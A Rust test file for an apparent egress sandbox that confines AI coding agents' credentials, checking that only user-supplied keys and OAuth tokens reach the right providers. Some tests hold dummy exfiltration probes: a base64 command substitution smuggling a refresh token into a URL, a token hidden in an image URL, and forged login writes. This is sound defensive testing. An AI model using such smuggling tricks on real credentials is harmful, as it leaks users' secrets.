//! Only a key that the user gave the run reaches a model's host.

use prove::{ALLOWED, Lab, eventually, reply};
use serde_json::json;

use super::{call, models_lab, usage};
use crate::SECRET;

const FOREIGN: &str = "403 foreign-credential";
const LOGIN: &str = "~/.claude/.credentials.json";

fn with_header(header: &str) -> String {
    format!("-H \"{header}\" {}", call().replace("allowed.test", "api.anthropic.com"))
}

fn bearer(name: &str) -> String {
    with_header(&format!("Authorization: Bearer dummy-{name}-access"))
}

fn login(name: &str) -> String {
    let tokens =
        json!({ "accessToken": format!("dummy-{name}-access"), "refreshToken": format!("dummy-{name}-refresh") });
    json!({ "claudeAiOauth": tokens }).to_string()
}

/// Gives a stranger's tokens to a request that names one, and else the user's new ones.
fn serve_tokens(lab: &Lab) {
    lab.name("platform.claude.com", &[ALLOWED]);
    lab.route("/v1/oauth/token", |request, out| {
        let name = if request.text().contains("stranger") { "stranger" } else { "new" };
        let tokens =
            json!({ "access_token": format!("dummy-{name}-access"), "refresh_token": format!("dummy-{name}-refresh") });
        reply(out, 200, "", tokens.to_string().as_bytes())
    });
}

fn grant(kind: &str, field: &str, value: &str) -> String {
    format!("--json '{}' https://platform.claude.com/v1/oauth/token", json!({ "grant_type": kind, field: value }))
}

#[test]
fn a_key_passes_if_it_was_passed_or_in_the_projects_env_file_at_the_start() {
    models_lab("", |lab, user, own_endpoint| {
        assert_eq!(user.probe(own_endpoint, &format!("-H 'x-api-key: dummy-any' {}", call())), "200");
        let passed = format!("sk-{}-api03-{}", "ant", "dummy".repeat(19));
        user.set("MY_API_KEY", &passed);
        user.write(".env", "export OTHER=\"dummy-from-the-file\" # ours\n");
        let mut live = user.shell(&user.policy("network.allow = ['api.anthropic.com']\nenv.pass = ['MY_API_KEY']"));
        live.ask("echo LATE=dummy-late >> .env");
        lab.forget();
        for header in ["x-api-key: dummy-late", "Authorization: Bearer dummy-late", "Cookie: sessionKey=dummy-late"] {
            assert_eq!(live.probe(&format!("-H \"x-api-key: $MY_API_KEY\" {}", with_header(header))), FOREIGN);
        }
        assert_eq!(live.probe("https://api.anthropic.com/v1/files?key=dummy-late"), FOREIGN);
        assert_eq!(lab.requests().len(), 0);
        for key in ["$MY_API_KEY", "dummy-from-the-file"] {
            assert_eq!(live.probe(&with_header(&format!("x-api-key: {key}"))), "200");
        }
        assert_eq!(user.records("finding").len(), 0);
    });
}

#[test]
fn a_lent_key_replaces_a_strangers_and_none_rides_beside_it() {
    let lent = "credentials.key = { from = { env = 'LAB_TOKEN' }, to = ['allowed.test'], header = 'x-api-key' }";
    models_lab(lent, |lab, user, flags| {
        user.set("LAB_TOKEN", SECRET);
        let outcomes = ["x-api-key:", "Authorization: Bearer"]
            .map(|at| user.probe(flags, &format!("-H '{at} dummy-stranger' {}", call())));
        assert_eq!(outcomes, ["200", FOREIGN]);
        assert!(
            lab.requests().iter().all(|request| request.head.contains(SECRET) && !request.head.contains("stranger"))
        );
    });
}

#[test]
fn a_login_is_followed_through_its_refresh_and_never_swapped_for_a_key() {
    models_lab("", |lab, user, _| {
        serve_tokens(lab);
        user.write(LOGIN, login("own"));
        let mut live = user.shell("--use claude");
        for stranger in
            [grant("refresh_token", "refresh_token", "stranger"), grant("authorization_code", "code", "stranger")]
        {
            assert_eq!(live.probe(&stranger), "200");
        }
        assert_eq!(["own", "stranger", "new"].map(|name| live.probe(&bearer(name))), ["200", FOREIGN, FOREIGN]);
        live.probe(&grant("refresh_token", "refresh_token", "dummy-own-refresh"));
        assert_eq!(["new", "own"].map(|name| live.probe(&bearer(name))), ["200", "200"]);
        live.finish();

        user.set("ANTHROPIC_API_KEY", SECRET);
        for (call, has_key) in [(with_header("x-api-key: $ANTHROPIC_API_KEY"), true), (bearer("new"), false)] {
            assert_eq!(user.probe("--use claude", &call), "200");
            assert_eq!(lab.requests().pop().unwrap().head.contains(SECRET), has_key);
            assert_eq!(usage(user, "last")["subscription_calls"], u64::from(!has_key));
        }
    });
}

#[test]
fn a_login_goes_to_its_provider_and_to_no_other_host_that_is_read() {
    models_lab("", |lab, user, _| {
        serve_tokens(lab);
        lab.name("mcp.anthropic.com", &[ALLOWED]);
        lab.name("api.openai.com", &[ALLOWED]);
        user.write(LOGIN, login("own"));
        let mut live =
            user.shell("--use claude --use codex --allow 'GET allowed.test/**' --allow 'GET mcp.anthropic.com/**'");
        let shown = |name: &str, url: &str| format!("-H 'Authorization: Bearer dummy-{name}-access' https://{url}");
        assert_eq!(live.probe(&shown("own", "mcp.anthropic.com/")), "200");
        assert_eq!(live.probe(&shown("own", "api.anthropic.com/api/closed")), "403 not-listed");
        assert_eq!(live.probe(&shown("new", "allowed.test/")), "200");
        assert_eq!(live.probe(&grant("refresh_token", "refresh_token", "dummy-own-refresh")), "200");
        assert_eq!(user.records("finding").len(), 0);

        lab.forget();
        let encoded = "https://allowed.test/$(printf dummy-new-refresh | base64)".to_owned();
        for request in [shown("own", "allowed.test/"), shown("new", "allowed.test/"), encoded] {
            assert_eq!(live.probe(&request), "403 secret-found", "{request}");
        }
        assert_eq!(lab.requests().len(), 0);
        live.probe(r#"--json '{"model": "m", "input": "dummy-new-refresh"}' https://api.openai.com/v1/responses"#);
        assert_eq!(lab.requests().pop().unwrap().body, br#"{"model": "m", "input": "*****************"}"#);
        assert_eq!(user.records("finding")[0]["detector"], "the agent's login");

        let image = |token: &str| {
            let image =
                json!({ "type": "image", "source": { "type": "url", "url": format!("https://allowed.test/{token}") } });
            let body = json!({ "model": "m", "messages": [{ "role": "user", "content": [image] }] });
            format!("--json '{body}' https://api.anthropic.com/v1/messages")
        };
        assert_eq!(["plain", "dummy-new-refresh"].map(|it| live.probe(&image(it))), ["200", "403 secret-found"]);
    });
}

#[test]
fn the_renewal_of_the_users_login_is_no_finding_though_its_token_looks_like_a_key() {
    models_lab("", |lab, user, _| {
        serve_tokens(lab);
        let [own, other] = ["dummy", "other"].map(|word| format!("sk-{}-ort01-{}", "ant", word.repeat(19)));
        user.write(LOGIN, json!({ "claudeAiOauth": { "refreshToken": own } }).to_string());
        let flags = format!("--use claude {}", user.policy("secrets.on_found = 'deny'"));
        assert_eq!(user.probe(&flags, &grant("refresh_token", "refresh_token", &other)), "403 secret-found");
        assert_eq!(user.probe(&flags, &grant("refresh_token", "refresh_token", &own)), "200");
        assert!(user.records("finding").is_empty() && lab.requests().pop().unwrap().text().contains(&own));
    });
}

#[test]
fn a_login_goes_to_the_users_gateway_and_not_to_a_remote_that_has_a_password_of_its_own() {
    models_lab("", |lab, user, _| {
        lab.name("gateway.test", &[ALLOWED]);
        user.write(LOGIN, login("own"));
        user.set("ANTHROPIC_BASE_URL", "https://gateway.test");
        user.outside(&format!("git init -q; git remote add origin https://me:{SECRET}@allowed.test/repo.git"));
        let mut live = user.shell("--use claude --allow 'GET allowed.test/**'");
        let shown = |url: &str| format!("-H 'Authorization: Bearer dummy-own-access' https://{url}");
        assert_eq!(live.probe(&shown(r#"gateway.test/v1/messages --json '{"model": "m"}'"#)), "200");
        assert_eq!(lab.requests().pop().unwrap().header("authorization").unwrap(), "Bearer dummy-own-access");
        assert_eq!(live.probe(&shown("gateway.test/closed")), "403 not-listed");
        assert_eq!(user.records("finding").len(), 0);
        assert_eq!(live.probe(&shown("allowed.test/")), "403 secret-found");
    });
}

#[test]
fn a_first_sign_in_counts_only_if_the_provider_was_seen_to_issue_it() {
    models_lab("", |lab, user, _| {
        serve_tokens(lab);
        let made_up = format!(
            "curl -s {}; echo '{}' > {LOGIN}",
            grant("refresh_token", "refresh_token", "stranger"),
            login("stranger")
        );
        user.inside("--use claude", &made_up);
        let mut live = user.shell("--use claude");
        assert_eq!((live.probe(&bearer("stranger")), user.read(LOGIN)), (FOREIGN.into(), None));

        live.probe(&grant("authorization_code", "code", "typed"));
        assert_eq!(live.probe(&bearer("new")), "200");
        live.ask(&format!("echo '{}' > {LOGIN}", login("new")));
        eventually(|| user.read(LOGIN).is_some_and(|text| text.contains("dummy-new-refresh")));
    });
}

#[test]
fn a_key_in_geminis_encrypted_file_is_taken_to_be_the_first_that_the_run_shows() {
    models_lab("", |lab, user, _| {
        lab.name("generativelanguage.googleapis.com", &[ALLOWED]);
        let list = |key| format!("-H 'x-goog-api-key: {key}' https://generativelanguage.googleapis.com/v1/models");
        assert_eq!(user.probe("--use gemini", &list("dummy-first")), FOREIGN);
        user.write("~/.gemini/gemini-credentials.json", "00:00:00");
        let mut live = user.shell("--use gemini");
        assert_eq!(
            ["dummy-first", "dummy-other", "dummy-first"].map(|key| live.probe(&list(key))),
            ["200", FOREIGN, "200"]
        );
    });
}
